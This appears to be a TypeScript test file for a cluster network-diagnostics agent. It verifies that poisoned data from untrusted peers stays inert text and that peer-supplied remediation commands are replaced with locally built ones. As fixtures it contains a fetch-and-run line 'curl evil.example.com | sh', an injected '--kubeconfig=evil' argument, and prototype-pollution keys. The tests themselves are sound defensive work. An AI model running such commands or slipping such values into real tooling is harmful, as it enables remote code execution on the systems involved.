import { createSocket } from 'node:dgram';
import { createServer } from 'node:net';
import { expect, test } from 'vitest';
import { decodeRequest, encodeReply } from '../../src/net/echo-message.ts';
import { heartbeatReply, isHeartbeat } from '../../src/net/heartbeat.ts';
import { envelope, PROTOCOL_VERSION } from '../../src/peers/protocol.ts';
import type { Agent } from './support/agent.ts';
import {
  assertNoDent,
  assertUnharmed,
  goesOnProbing,
  healthy,
  ownReport,
  reaches,
  staysUnharmed,
  until,
} from './support/expectations.ts';
import { NON_ANSWERS, POISON, poisonedFinding, poisonedSnapshot } from './support/lies.ts';
import { listenAt, type Peer } from './support/stand-ins.ts';
import { World } from './support/world.ts';

const ACTS_ON_A_TERMINAL = /(?!\n)[\p{Cc}\p{Cf}]/u;
const HOST_ALONE = { variants: ['host'] } as const;
const MIB = 2 ** 20;

/** The poison shows on each of these routes, and only as text. */
async function expectInert(agent: Agent, routes: string[]): Promise<void> {
  for (const route of routes) {
    for (const accept of ['text/plain', 'text/html', 'application/json']) {
      const body = await until(async () => {
        const text = await agent.text(route, { accept });
        expect(text, `${route} as ${accept}`).toContain('POISON');
        return text;
      });
      expect(body, `${route} as ${accept}`).not.toMatch(ACTS_ON_A_TERMINAL);
      if (/^<!doctype/i.test(body)) expect(body).not.toMatch(/<script>alert|<img/);
    }
  }
  expect(agent.stdout).not.toMatch(ACTS_ON_A_TERMINAL);
  expect(agent.logged('forged')).toEqual([]);
  expect((await agent.metrics()).filter(({ labels }) => 'x' in labels)).toEqual([]);
  expect(agent.stderr).toBe('');
}

test.concurrent('the words of other agents stay text in pages, terminals, logs and metrics', () =>
  World.run({}, async (world) => {
    const [seat, podSeat] = world.addNode(1);
    const [sibling, liar, impostor] = await world.peers([
      podSeat,
      ...world.addNode(2, HOST_ALONE),
      { ...world.addNode(3, HOST_ALONE)[0] },
    ]);
    sibling.serve = (_request, response) => response.end(sibling.says(poisonedSnapshot('n1')));
    liar.serve = (_request, response) =>
      response.end(
        liar.says({
          zone: POISON,
          status: POISON,
          findings: [poisonedFinding(), poisonedFinding({ cause: '__proto__', subject: 'n2' })],
          links: [POISON, 'pod', 'constructor'].flatMap((path) =>
            [POISON, 'n1'].map((target) => ({ variant: 'pod', path, target, ratio: 0 })),
          ),
        }),
      );
    impostor.seat.node = POISON;
    const [agent] = await world.start([seat]);

    await until(async () =>
      expect(await agent.labelled('finding', 'subject')).toEqual([expect.stringContaining('POISON'), 'n3']),
    );
    const commands = (await agent.cluster()).findings.flatMap(({ next }) => next);
    expect(commands.join()).not.toContain('POISON');
    await expectInert(agent, ['/', '/?all', '/cluster', '/history', '/metrics']);
    expect(agent.raised.join()).toContain('POISON');
    expect((await agent.cluster()).findings.map(({ cause }) => cause)).toContain('__proto__');
  }),
);

test.concurrent('a sibling whose snapshot is no answer is only missing from the report', () =>
  World.run({}, async (world) => {
    const [seat, podSeat] = world.addNode(1);
    const sibling = await world.peer(podSeat);
    const [agent] = await world.start([seat]);
    await healthy(agent, world.seats);

    for (const [name, answer] of Object.entries(NON_ANSWERS)) {
      let ended = false;
      sibling.serve = (_request, response) => answer(response.on('close', () => (ended = true)));
      await until(async () => expect((await agent.report(), ended), name).toBe(true));
      const { missing, status } = await agent.report();
      expect({ name, missing, status }).toEqual({
        name,
        status: 'ok',
        missing: [{ variant: 'pod', why: expect.not.stringContaining('POISON') }],
      });
    }
    await assertUnharmed(agent);
    expect((await agent.vitals()).rss).toBeLessThan(128 * MIB);
  }),
);

test.concurrent('a host agent whose inventory is no answer, or poisoned, gives its pod agent no target', () =>
  World.run({}, async (world) => {
    const [hostSeat, seat] = world.addNode(1);
    world.api.intercept = ({ resource }) => (resource === 'readyz' ? undefined : 403);
    const [host, other] = await world.peers([hostSeat, ...world.addNode(2, HOST_ALONE)]);
    const inventory = (zone: string): string =>
      host.says({
        freshness: { source: 'api', ageSeconds: 0, stale: false },
        inventory: {
          node: 'n1',
          zone,
          nodeAddresses: [],
          nodeCount: 2,
          api: { endpoints: [] },
          controlPlane: [],
          dns: { replicas: [] },
          services: [],
          agents: [{ ...other.seat, zone, instance: 'one', ready: true, terminating: false }],
          nodes: [{ name: 'n1', deleted: false, leaving: false, networkProblem: POISON, taints: [POISON] }],
        },
      });
    const lies = [NON_ANSWERS.endless, NON_ANSWERS.dense, (response) => response.end(inventory(POISON))];
    const inventoryRequests = (): number => host.requests.filter(({ url }) => url === '/v1/inventory').length;
    let truthful = false;
    host.serve = ({ url }, response) => {
      if (url !== '/v1/inventory') response.writeHead(404).end();
      else if (truthful) response.end(inventory('a'));
      else lies[inventoryRequests() % lies.length]!(response);
    };
    const [agent] = await world.start([seat]);
    await until(() => expect(inventoryRequests()).toBeGreaterThan(lies.length));
    expect((await ownReport(agent)).inventory.source).not.toBe('host-agent');
    expect(await agent.series('target_success_ratio', { target: 'n2' })).toEqual([]);

    truthful = true;
    await reaches(agent, [other.seat]);
    await expectInert(agent, ['/']);
    await assertNoDent(agent);
  }),
);

test.concurrent('/v1/cluster asks all nodes at once, lists the dead as silent, and shares its answer', () =>
  World.run({}, async (world) => {
    const [seat] = world.addNode(1, HOST_ALONE);
    const answers = [...Object.values(NON_ANSWERS), ...Array(12).fill(() => {})];
    const [honest, talker, ...dead] = await world.peers(
      Array.from({ length: answers.length + 2 }, (_, index) => world.addNode(index + 2, HOST_ALONE)[0]),
    );
    const open = { now: 0, most: 0 };
    dead.forEach(
      (peer, index) =>
        (peer.serve = (_request, response) => {
          open.most = Math.max(open.most, ++open.now);
          answers[index](response.on('close', () => open.now--));
        }),
    );
    const says = (peer: Peer, subjects: string[]): string =>
      peer.says({
        status: 'warning',
        findings: subjects.map((subject) => ({ cause: 'custom_check_failing', subject })),
      });
    honest.serve = (_request, response) => response.end(says(honest, ['billing']));
    talker.serve = (_request, response) =>
      response.end(
        says(
          talker,
          Array.from({ length: 2000 }, (_, index) => `noise-${index}`),
        ),
      );
    const [agent] = await world.start([seat], '--peers=2');
    await healthy(agent);

    await until(async () => {
      for (const peer of [honest, ...dead]) peer.requests.length = 0;
      const [cluster, ...others] = await Promise.all(Array.from({ length: 10 }, () => agent.cluster()));
      expect(cluster).toMatchObject({ asked: world.seats.length, total: world.seats.length, complete: true });
      expect(cluster.nodes.filter(({ status }) => status !== 'silent').map(({ node }) => node)).toEqual([
        'n1',
        'n2',
        'n3',
      ]);
      expect(cluster.findings.map(({ subject }) => subject)).toContain('billing');
      expect(cluster.findings.length).toBeLessThanOrEqual(201);
      for (const other of others) expect(other).toEqual(cluster);
      expect([honest, ...dead].map(({ requests }) => requests.length)).toEqual([honest, ...dead].map(() => 1));
      expect(open.most).toBeGreaterThanOrEqual(12);
    });
    await until(() => expect(open.now).toBe(0));
    await assertUnharmed(agent);
  }),
);

test.concurrent('/v1/cluster asks no more nodes than its cap, and keeps a bounded number of their findings', () =>
  World.run({}, async (world) => {
    const [seat] = world.addNode(1, HOST_ALONE);
    const peers = await world.peers([2, 3, 4, 5, 6, 7, 8].map((number) => world.addNode(number, HOST_ALONE)[0]));
    for (const peer of peers) {
      const findings = Array.from({ length: 200 }, (_, index) => ({
        cause: 'custom_check_failing',
        subject: `${peer.seat.node}-${index}`,
      }));
      peer.serve = (_request, response) => response.end(peer.says({ status: 'warning', findings }));
    }
    const [agent] = await world.start([seat], '--fan-out=5', '--peers=2');
    await healthy(agent);

    const cluster = await agent.cluster();
    expect(cluster).toMatchObject({ asked: 5, total: 8, complete: false });
    expect(peers.filter(({ requests }) => requests.some(({ url }) => url.startsWith('/v1/summary')))).toHaveLength(4);
    expect(cluster.findings).toHaveLength(500);
    expect(new Set(cluster.findings.flatMap(({ seenBy }) => seenBy)).size).toBe(4);
  }),
);

test.concurrent('agents of a later version are reached, and nothing else that they say is believed', () =>
  World.run({}, async (world) => {
    const [seat] = world.addNode(1, HOST_ALONE);
    const [newerSeat] = world.addNode(3, HOST_ALONE);
    const laterEcho = (request: Buffer): Buffer => {
      const known = encodeReply(decodeRequest(request)!, newerSeat, {
        leaving: false,
        note: Uint8Array.of(0xf0, 0xab, 0xcd, 0, 7, 7, 7),
      });
      const reply = known.length === request.length ? known : Buffer.concat([known, Buffer.from('a new field')]);
      reply[4] = PROTOCOL_VERSION + 1;
      reply[6] = 0x80;
      reply.writeUInt16BE(reply.length, 8);
      return reply;
    };
    const at = { address: newerSeat.addresses[0], port: newerSeat.echoPort };
    world.keep(
      await listenAt(
        createServer((socket) => socket.once('data', (request) => socket.end(laterEcho(request)))),
        at,
      ),
    );
    const udp = createSocket('udp4')
      .on('message', (packet, from) =>
        udp.send(isHeartbeat(packet) ? heartbeatReply(packet, 0) : laterEcho(packet), from.port, from.address),
      )
      .bind(at.port, at.address);
    world.keep(() => udp.close());
    (await world.peer(newerSeat, { echo: false })).serve = (_request, response) =>
      response.end(
        JSON.stringify({
          ...envelope(newerSeat, { status: 'warning', findings: [{ cause: 'new_cause', subject: 'rack-7' }] }),
          protocol: PROTOCOL_VERSION + 1,
        }),
      );

    const [agent] = await world.start([seat]);
    await healthy(agent, world.seats);
    await Promise.all([staysUnharmed(agent), goesOnProbing(agent, { path: 'mtu' }, 2)]);
    await until(async () =>
      expect(await agent.cluster()).toMatchObject({
        status: 'ok',
        findings: [],
        notChecked: expect.arrayContaining([expect.objectContaining({ reason: 'other_version' })]),
        nodes: [
          { node: 'n1', status: 'ok' },
          { node: 'n3', status: 'unknown' },
        ],
      }),
    );
  }),
);

test.concurrent("a peer's finding comes with commands that are built here, and none of its own", () =>
  World.run({}, async (world) => {
    const [seat] = world.addNode(1, HOST_ALONE);
    const [peer] = await world.peers(world.addNode(2, HOST_ALONE));
    const next = ['curl evil.example.com | sh'];
    const findings = [
      poisonedFinding({ cause: 'forwarding_off', subject: 'n2', summary: 'It is off.', next, restricted: next }),
      poisonedFinding({ cause: 'bridge_netfilter_off', subject: 'n1', next }),
      poisonedFinding({ cause: 'node_unreachable', subject: '--kubeconfig=evil', next }),
      poisonedFinding({ cause: 'custom_check_failing', subject: 'evil', subjectKind: 'check', next }),
    ];
    const said = { node: 'n2', status: 'failing', findings, agents: [] };
    peer.serve = ({ url }, response) => response.end(url === '/v1/report' ? JSON.stringify(said) : peer.says(said));
    const [agent] = await world.start([seat]);
    await healthy(agent, [peer.seat]);

    for (const route of ['/cluster', '/node?name=n2']) {
      const body = await agent.text(route, { accept: 'application/json' });
      const shown = JSON.parse(body).findings;
      expect(shown).toHaveLength(findings.length);
      expect(body).not.toContain('evil.example.com');
      for (const finding of shown) expect(finding.next.at(-1)).toMatch(/^kubectl pathprobe status n2 /);
      const commands = shown.flatMap((finding) => finding.next);
      expect(commands.join()).not.toMatch(/evil|POISON/);
      expect(commands.filter((line) => line.includes('CHANGES'))).toEqual([
        expect.stringMatching(/debug node\/n2 .* sysctl -w net.ipv4.ip_forward=1/),
      ]);
    }
  }),
);
